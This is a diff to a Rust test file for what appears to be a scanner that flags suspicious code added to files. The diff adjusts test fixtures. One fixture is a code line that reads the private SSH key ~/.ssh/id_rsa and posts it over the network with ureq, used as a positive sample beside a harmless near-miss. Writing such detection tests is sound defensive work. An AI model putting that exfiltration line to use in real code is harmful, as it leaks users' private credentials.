@@ -11,7 +11,11 @@ use crate::support::*;
 
 /// What is found when `added` is appended to a file of ordinary code.
 fn after_adding(name: &str, added: &str) -> Vec<String> {
-    let before = "start = 1\n";
+    let before = if name.ends_with(".rs") {
+        "const START: u8 = 1;\n"
+    } else {
+        "start = 1\n"
+    };
     Sandbox::with(&[(name, before)], &[(name, &format!("{before}{added}\n"))]).findings("old new")
 }
 
@@ -163,8 +167,8 @@ fn suspicious_network_calls_and_their_near_misses() {
     tells_apart(
         rule,
         "a.rs",
-        "ureq::post(url).send(read(\"~/.ssh/id_rsa\"))",
-        "use ureq; read(\"~/.ssh/id_rsa\")",
+        "fn f() { ureq::post(url).send(read(\"~/.ssh/id_rsa\")) }",
+        "use ureq; fn f() { read(\"~/.ssh/id_rsa\") }",
     );
     tells_apart(
         rule,
